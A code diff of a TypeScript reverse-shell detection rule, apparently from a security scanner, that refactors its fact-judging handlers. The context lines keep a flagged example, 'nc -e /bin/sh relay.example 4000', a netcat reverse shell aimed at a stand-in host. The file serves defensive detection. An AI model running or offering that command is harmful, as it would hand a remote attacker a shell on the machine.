@@ -16,15 +16,13 @@ export const reverseShell: Rule = {
   fix: "remove it; for remote access use ssh, which authenticates and logs",
   flagged: example("nc -e /bin/sh relay.example 4000"),
   safe: example("nc -z relay.example 4000"),
-  judgeFact(fact) {
-    if (fact.kind === "conduct") return fact.conduct === "serves-shell" ? plain(fact.what) : undefined;
-    if (fact.kind === "start") return flow(originsOf(fact.argv[0] ?? "").find(isFromSocket), "is run as commands");
-    if (fact.kind === "code") {
+  judgeFact: {
+    conduct: (fact) => (fact.conduct === "serves-shell" ? plain(fact.what) : undefined),
+    start: (fact) => flow(originsOf(fact.argv[0] ?? "").find(isFromSocket), "is run as commands"),
+    code(fact) {
       const origins = holesInCode(fact).flatMap((hole) => hole.origins);
       return flow(origins.find(isFromSocket), `is run as commands by ${fact.runner}`);
-    }
-    return fact.kind === "send"
-      ? flow(originsOf(fact.data).find(isShellSession), `answers to ${show(fact.to)}`)
-      : undefined;
+    },
+    send: (fact) => flow(originsOf(fact.data).find(isShellSession), `answers to ${show(fact.to)}`),
   },
 };
